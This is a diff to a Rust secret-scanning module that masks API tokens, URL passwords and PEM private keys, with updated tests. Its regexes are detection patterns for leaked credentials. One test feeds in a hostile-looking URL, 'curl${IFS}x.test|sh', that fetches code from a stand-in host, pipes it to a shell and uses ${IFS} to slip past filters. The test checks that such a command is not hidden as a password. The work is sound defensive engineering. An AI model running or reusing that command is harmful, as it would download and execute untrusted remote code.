@@ -8,23 +8,24 @@ use regex::Regex;
 
 pub(crate) const MASK: &str = "[masked secret]";
 
-/// A kind of credential and its shape. Where a pattern has a group, only the group is secret.
-/// Shapes are open-ended because issuers lengthen their tokens.
+/// A kind of credential and its shape. Where a pattern has a group, only the group is secret;
+/// otherwise the match must start a word. Shapes are open-ended because issuers lengthen their tokens.
 const SHAPES: &[(&str, &str)] = &[
-    ("GitHub token", r"\bghs_[0-9]+_[A-Za-z0-9._-]{30,}|\bgh[pousr]_[A-Za-z0-9][A-Za-z0-9._-]{35,}"),
-    ("GitHub token", r"\bgithub_pat_[A-Za-z0-9_]{40,}"),
-    ("GitLab token", r"\bglpat-[A-Za-z0-9._-]{20,}"),
-    ("AWS access key", r"\b(?:AKIA|ASIA)[A-Z0-9]{16}\b"),
+    ("GitHub token", r"ghs_[0-9]+_[A-Za-z0-9._-]{30,}|gh[pousr]_[A-Za-z0-9][A-Za-z0-9._-]{35,}"),
+    ("GitHub token", r"github_pat_[A-Za-z0-9_]{40,}"),
+    ("GitLab token", r"glpat-[A-Za-z0-9._-]{20,}"),
+    ("AWS access key", r"(?:AKIA|ASIA)[A-Z0-9]{16}\b"),
     ("AWS secret key", r#"(?i)aws_?secret_?(?:access_?)?key["']?\s*[:=]\s*["']?([A-Za-z0-9/+]{40})"#),
-    ("Anthropic key", r"\bsk-ant-[A-Za-z0-9_-]{30,}"),
-    ("OpenAI key", r"\bsk-(?:(?:proj|svcacct|admin|or)-[A-Za-z0-9_-]{40,}|[A-Za-z0-9]{48}\b)"),
-    ("Google API key", r"\bAIza[A-Za-z0-9_-]{35}"),
-    ("Slack token", r"\bxox[abeprs]-[0-9][A-Za-z0-9-]{20,}"),
+    ("Anthropic key", r"sk-ant-[A-Za-z0-9_-]{30,}"),
+    ("OpenAI key", r"sk-(?:(?:proj|svcacct|admin|or)-[A-Za-z0-9_-]{40,}|[A-Za-z0-9]{48}\b)"),
+    ("Google API key", r"AIza[A-Za-z0-9_-]{35}"),
+    ("Slack token", r"xox[abeprs]-[0-9][A-Za-z0-9-]{20,}"),
     ("Slack webhook", r"hooks\.slack\.com/services/T[A-Z0-9]+/B[A-Z0-9]+/([A-Za-z0-9]{20,})"),
-    ("Stripe key", r"\b[rs]k_live_[A-Za-z0-9]{20,}"),
-    ("npm token", r"\bnpm_[A-Za-z0-9]{36,}"),
-    ("PyPI token", r"\bpypi-AgE[A-Za-z0-9_-]{50,}"),
-    (URL_PASSWORD, r#"://[^\s:/@"'`]*:([^\s/@"'`$%{<\[(*][^\s/@"'`]{7,})@[A-Za-z0-9]"#),
+    ("Stripe key", r"[rs]k_live_[A-Za-z0-9]{20,}"),
+    ("npm token", r"npm_[A-Za-z0-9]{36,}"),
+    ("PyPI token", r"pypi-AgE[A-Za-z0-9_-]{50,}"),
+    // Without a shell's punctuation, or a command could be dressed as a password and so be hidden.
+    (URL_PASSWORD, r#"://[^\s:/@"'`]*:([^\s/@"'`;|&(){}<>$%\[*][^\s/@"'`;|&(){}<>]{5,})@[A-Za-z0-9]"#),
 ];
 const URL_PASSWORD: &str = "password in a URL";
 
@@ -44,6 +45,7 @@ static BASE64_RUN: LazyLock<Regex> = LazyLock::new(|| ascii_regex(r"(?:\\[nr])*(
 pub(crate) struct Leak {
     pub kind: &'static str,
     pub line: u32,
+    pub last_line: u32,
 }
 
 /// Text without its credentials. Every line keeps its number.
@@ -58,6 +60,8 @@ struct Secret {
     bytes: Range<usize>,
     /// `None` for a value that is masked to be safe but is not worth a finding.
     reported_as: Option<&'static str>,
+    /// Whether it is one more line of the secret before it.
+    continues: bool,
 }
 
 pub(crate) fn mask(text: &str) -> String {
@@ -70,13 +74,16 @@ pub(crate) fn scan(text: &str) -> Masked {
 
     let mut masked = Masked::default();
     let (mut copied, mut line) = (0, 1);
-    for Secret { bytes, reported_as } in secrets {
+    for Secret { bytes, reported_as, continues } in secrets {
         if bytes.start >= copied {
             let before = &text[copied..bytes.start];
             line += before.matches('\n').count() as u32;
             masked.text.push_str(before);
             masked.text.push_str(MASK);
-            masked.leaks.extend(reported_as.map(|kind| Leak { kind, line }));
+            match masked.leaks.last_mut() {
+                Some(leak) if continues => leak.last_line = line,
+                _ => masked.leaks.extend(reported_as.map(|kind| Leak { kind, line, last_line: line })),
+            }
         }
         copied = copied.max(bytes.end);
     }
@@ -87,31 +94,49 @@ pub(crate) fn scan(text: &str) -> Masked {
 fn tokens(text: &str) -> impl Iterator<Item = Secret> {
     PATTERNS.iter().flat_map(move |(kind, pattern)| {
         pattern.captures_iter(text).filter_map(move |found| {
-            let value = found.get(1).or(found.get(0))?;
+            let value = found.get(1).or(found.get(0).filter(|whole| starts_word(text, whole.start())))?;
             let real = !is_placeholder(value.as_str()) && (*kind != URL_PASSWORD || is_mixed(value.as_str()));
-            Some(Secret { bytes: value.range(), reported_as: real.then_some(*kind) })
+            Some(Secret { bytes: value.range(), reported_as: real.then_some(*kind), continues: false })
         })
     })
+}
+
+/// In JSON and in URLs, a word also starts after an escape such as `\n` or `%3D`.
+fn starts_word(text: &str, at: usize) -> bool {
+    match &text.as_bytes()[..at] {
+        [] | [.., b'\\', b'n' | b'r' | b't'] | [.., b'%', _, _] | [.., b'\\', b'u', _, _, _, _] => true,
+        [.., before] => !before.is_ascii_alphanumeric(),
+    }
 }
 
 /// The body of each PEM key, however the source code around it quotes and breaks its lines.
 fn private_keys(text: &str) -> impl Iterator<Item = Secret> {
     const LONGEST_KEY: usize = 16 * 1024;
     const BODY_LINE: usize = 40;
+    /// Room for PEM's header fields, or for the code between two lines.
+    const LONGEST_GAP: usize = 200;
 
     KEY_HEADER.find_iter(text).flat_map(move |header| {
         let rest = &text[header.end()..text.floor_char_boundary(header.end() + LONGEST_KEY)];
         let body = rest.find("-----END").map_or(rest, |end| &rest[..end]);
         let mut pieces = Vec::new();
-        let mut after_full_line = false;
+        let (mut after_full_line, mut end) = (false, 0);
         for run in BASE64_RUN.captures_iter(body).filter_map(|found| found.get(1)) {
-            let full_line = run.len() >= BODY_LINE;
+            if run.start() > end + LONGEST_GAP {
+                break;
+            }
+            // A key starts with a line of both cases, unlike a hash or a path that merely stands near.
+            let has_both_cases =
+                || run.as_str().contains(char::is_uppercase) && run.as_str().contains(char::is_lowercase);
+            let full_line = run.len() >= BODY_LINE && (!pieces.is_empty() || has_both_cases());
             // Only a key's last line is short.
             if full_line || (after_full_line && run.len() >= 4) {
                 pieces.push(Secret {
                     bytes: header.end() + run.start()..header.end() + run.end(),
-                    reported_as: pieces.is_empty().then_some("private key"),
+                    reported_as: Some("private key"),
+                    continues: !pieces.is_empty(),
                 });
+                end = run.end();
             }
             after_full_line = full_line || (after_full_line && run.len() < 4);
         }
@@ -143,7 +168,16 @@ pub(crate) mod tests {
     fn masks_a_token_and_reports_its_line() {
         let masked = scan(&format!("one\nlet token = \"{}\";\n", github_token()));
         assert_eq!(masked.text, "one\nlet token = \"[masked secret]\";\n");
-        assert_eq!(masked.leaks, [Leak { kind: "GitHub token", line: 2 }]);
+        assert_eq!(masked.leaks, [Leak { kind: "GitHub token", line: 2, last_line: 2 }]);
+    }
+
+    #[test]
+    fn finds_a_token_after_an_escape_but_not_inside_a_word() {
+        for before in ["\\n", "\\t", "%3D", "\\u003d", "KEY_", "é"] {
+            assert_eq!(mask(&format!("{before}{}", github_token())), format!("{before}{MASK}"));
+        }
+        let prose = format!("task-ant-{}", "colony-".repeat(6));
+        assert_eq!(mask(&prose), prose);
     }
 
     #[test]
@@ -168,7 +202,9 @@ pub(crate) mod tests {
     #[test]
     fn code_that_only_names_a_key_header_is_left_alone() {
         let code = "if pem.starts_with(\"-----BEGIN PRIVATE KEY-----\") { parse(pem) }";
-        assert_eq!(mask(code), code);
+        let (hash, encoded) = ("0a1b".repeat(16), "aGVsbG8h".repeat(8));
+        let code = format!("{code}\n// {hash}\n{}let icon = \"{encoded}\";", "step();\n".repeat(30));
+        assert_eq!(mask(&code), code);
     }
 
     #[test]
@@ -179,8 +215,9 @@ pub(crate) mod tests {
     }
 
     #[test]
-    fn a_variable_in_a_url_is_no_password() {
-        let code = "postgres://app:${DATABASE_PASS}@db/app https://host:8080/a@b";
+    fn a_variable_or_a_command_in_a_url_is_no_password() {
+        let code =
+            "postgres://app:${DATABASE_PASS}@db/app https://host:8080/a@b ://a:;curl${IFS}x.test|sh;@a";
         assert_eq!(mask(code), code);
     }
 }
